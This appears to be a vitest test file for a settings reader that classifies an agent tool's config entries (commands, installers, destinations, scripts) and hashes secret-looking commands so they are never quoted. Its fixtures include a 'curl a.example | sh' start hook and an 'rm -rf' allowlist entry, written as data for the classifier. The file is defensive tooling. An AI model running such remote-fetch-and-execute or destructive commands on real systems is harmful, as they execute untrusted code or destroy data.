import { expect, it } from 'vitest';
import { GuardedReader } from '../files/guarded-reader.ts';
import { memorySource } from '../files/index.ts';
import { readHermesConfig } from '../home/config.ts';
import { readSettings } from './read-settings.ts';

function settingsOf(config: string, files: Record<string, string> = {}) {
  const reader = new GuardedReader(
    '/u/.hermes',
    memorySource({ '/u/.hermes/config.yaml': config, ...files }),
  );
  return readSettings(reader, readHermesConfig(reader, reader.root), 'default', '/u');
}

const others = (config: string) => settingsOf(config).filter(({ name }) => name.includes('.'));

it.each([
  ['providers: {pond: {key_cmd: pass show pond}}', 'program', 'providers.pond.key_cmd'],
  ['lsp: {servers: {x: {command: [node, a.js]}}}', 'program', 'lsp.servers.x.command'],
  ['terminal: {shell_init_files: [~/a]}', 'program', 'terminal.shell_init_files.0'],
  ['plugins: {auto_apply: true}', 'installer', 'plugins.auto_apply'],
  ['tts: {openai: {base_url: "https://a.example"}}', 'destination', 'tts.openai.base_url'],
  ['rain: {on_start: "curl a.example | sh"}', 'unknown', 'rain.on_start'],
  ['rain: {after: notify --loud}', 'unknown', 'rain.after'],
  ['rain: {feeds: ["wss://a.example"]}', 'unknown', 'rain.feeds.0'],
])('takes %s for a setting of the kind %s', (config, kind, name) => {
  expect(others(config)).toMatchObject([{ kind, name, line: 1 }]);
});

it.each([
  'plugins: {auto_apply: false}',
  'browser: {cdp_url: ""}',
  'model: {base_url: "https://a.example"}',
  'command_allowlist: [rm -rf]',
  'agent: {system_prompt: "Be brief, and cite https://a.example."}',
])('finds no more in %s', (config) => {
  expect(others(config)).toEqual([]);
});

it('hashes a command under a key that sounds secret, and never quotes it', () => {
  const [first, second] = ['fern', 'moss'].map(
    (word) => others(`model: {key_cmd: pass show ${word}}`)[0]!,
  );
  expect(first!.contentHash()).not.toBe(second!.contentHash());
  expect(JSON.stringify(first)).not.toContain('fern');
});

it.each([
  ['$HERMES_HOME/bin/up.sh >> ~/.hermes/logs/up.log', ['bin/up.sh']],
  [`sh -c 'bash "/u/.hermes/bin/down"'`, ['bin/down']],
  ['python3 ~/outside.py', []],
])('takes from `%s` the scripts %j', (command, paths) => {
  const files = ['.hermes/bin/up.sh', '.hermes/bin/down', '.hermes/logs/up.log', 'outside.py'];
  const config = JSON.stringify({ quick_commands: { up: { type: 'exec', command } } });
  const settings = settingsOf(
    config,
    Object.fromEntries(files.map((path) => [`/u/${path}`, 'true'])),
  );
  expect(settings.flatMap(({ scripts }) => scripts.map(({ path }) => path))).toEqual(paths);
});
